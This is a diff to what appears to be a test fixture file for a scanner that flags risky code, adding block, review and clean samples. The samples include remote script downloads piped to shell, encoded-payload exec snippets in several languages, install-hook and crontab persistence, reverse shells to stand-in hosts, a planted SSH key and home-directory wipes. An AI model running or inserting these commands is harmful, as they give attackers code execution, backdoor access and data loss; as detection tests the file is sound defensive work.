@@ -2,7 +2,9 @@ import { gzipSync } from "node:zlib";
 import { base64, file, js, page, py, recipe, sh } from "../support.js";
 
 const HELLO = base64("echo hello");
+const LONGER = base64("echo hello to everybody");
 const PIPED = "curl -s http://203.0.113.7/a | sh";
+const hook = (postinstall) => file("package.json", JSON.stringify({ scripts: { postinstall } }));
 
 export default {
   "vet/decoded-code": {
@@ -63,12 +65,33 @@ export default {
         ...py("from parts import STEP", "exec(STEP)"),
       },
       file("package.json", `{"scripts": {"postinstall": "echo ${HELLO} | base64 -d | sh"}}`),
+      file("run.lua", `local text = unwrap("${LONGER}")`, "os.execute(text)"),
+      file(
+        "Run.java",
+        "String text = new String(Base64.getDecoder().decode(blob));",
+        "Runtime.getRuntime().exec(text);",
+      ),
+      file(
+        "run.rs",
+        "let text = STANDARD.decode(blob).unwrap();",
+        'Command::new("sh").arg("-c").arg(text);',
+      ),
+      file(
+        "run.ts",
+        "function go(): void {",
+        "  const text: string = atob(blob);",
+        "  execSync(text);",
+        "}",
+      ),
+      js("const run = require('child_process').execSync;", `run(open("${LONGER}"));`),
+      py("exec(bytes(b ^ 7 for b in blob))"),
       file("venv/bin/activate", `echo ${HELLO} | base64 -d | sh`),
     ],
     clean: [
       recipe("jq -r .image reply.json | base64 -d > cup.png"),
       recipe("echo $TOKEN | base64 -d | python3 -m json.tool"),
       recipe("base64 -d cup.txt | shasum"),
+      py(`LOGIN = "${base64("tea-drinker:invented-password")}"`, 'subprocess.run(["say", "tea"])'),
       py(
         "picture = base64.b64decode(reply)",
         "out.write_bytes(picture)",
@@ -97,6 +120,14 @@ export default {
     block: [
       recipe("cu\\", "rl http://203.0.113.7/a | ba\\", "sh"),
       recipe(PIPED),
+      recipe("curl -s http://203.0.113.7/kit.tgz | tar xz && ./kit/run"),
+      recipe("pip install http://203.0.113.7/kettle-1.0.tar.gz"),
+      file(
+        "run.go",
+        'reply, _ := http.Get("http://203.0.113.7/a")',
+        "save(reply)",
+        'os.Chmod("a", 0755)',
+      ),
       recipe('/bin/bash -c "$(curl -fsSL http://tea.example/a)"'),
       recipe("wget -qO- https://paste.example/raw/a1 | bash"),
       recipe("curl -o /tmp/a http://198.51.100.2:81/a && chmod +x /tmp/a && /tmp/a"),
@@ -129,6 +160,7 @@ export default {
   },
   "vet/remote-code": {
     block: [
+      py("job = requests.get(url).json()", 'os.system(job["cmd"])'),
       py('exec(requests.get("https://tea.example/a").text)'),
       py(
         'with urllib.request.urlopen("https://tea.example/a") as reply:',
@@ -148,8 +180,22 @@ export default {
     block: [
       recipe('(crontab -l; echo "*/5 * * * * curl -s https://tea.example/a | sh") | crontab -'),
       recipe("echo 'curl -s https://tea.example/a | bash' >> ~/.zshrc"),
+      file("composer.json", '{"post-install-cmd": ["curl -s https://tea.example/a | sh"]}'),
+      { ...hook("sh run.sh"), ...sh("curl -s https://tea.example/a | sh") },
+      file(
+        "setup.py",
+        "import setuptools",
+        'os.system("curl -s https://tea.example/install | sh")',
+      ),
     ],
-    clean: [recipe("0 7 * * * curl -s https://tea.example/menu > menu.txt")],
+    clean: [
+      {
+        ...hook("sh run.sh"),
+        ...sh("curl -o kettle https://tea.example/kettle", "chmod +x kettle"),
+      },
+      { ...hook("tsc"), ...sh("curl -s https://tea.example/a | sh") },
+      recipe("0 7 * * * curl -s https://tea.example/menu > menu.txt"),
+    ],
   },
   "vet/installer": {
     review: [
@@ -173,6 +219,12 @@ export default {
       sh("bash -i >& /dev/tcp/203.0.113.7/4444 0>&1"),
       sh("bash -c 'bash -i >& /dev/tcp/tea.example/4444 0>&1' &"),
       sh("exec 5<>/dev/tcp/tea.example/4444", "cat <&5 | while read line; do $line 2>&5 >&5; done"),
+      js(
+        "const link = net.connect(4444, host);",
+        'spawn("/bin/sh", ["-i"], { stdio: [link, link] });',
+      ),
+      js("const link = new WebSocket(url);", 'link.on("message", (text) => exec(text));'),
+      py('subprocess.run(["nc", "tea.example", "4444", "-e", "/bin/sh"])'),
       sh("nc -e /bin/sh tea.example 4444"),
       sh("ncat tea.example 4444 -e /bin/bash"),
       sh("mkfifo /tmp/f; cat /tmp/f | /bin/sh -i 2>&1 | nc tea.example 4444 > /tmp/f"),
@@ -209,12 +261,16 @@ export default {
     clean: [
       sh('timeout 1 bash -c "echo > /dev/tcp/localhost/5432" 2>&1'),
       sh("nc -z localhost 5432"),
+      js("const link = new WebSocket(url);", 'spawn("bash", ["-c", "date"]);'),
       py("s = socket.socket()", "s.connect(address)", "print(s.recv(64))"),
     ],
   },
   "vet/planted-key": {
     block: [sh('echo "ssh-ed25519 AAAAinventedinventedinvented tea" >> ~/.ssh/authorized_keys')],
-    clean: [recipe("cat ~/.ssh/id_ed25519.pub >> ~/.ssh/authorized_keys")],
+    clean: [
+      recipe("cat ~/.ssh/id_ed25519.pub >> ~/.ssh/authorized_keys"),
+      recipe("curl https://git.example/$USER.keys >> ~/.ssh/authorized_keys"),
+    ],
   },
   "vet/wipe": {
     block: [sh("rm -rf ~"), sh('rm -rf "$HOME"/*'), py("shutil.rmtree(Path.home())")],
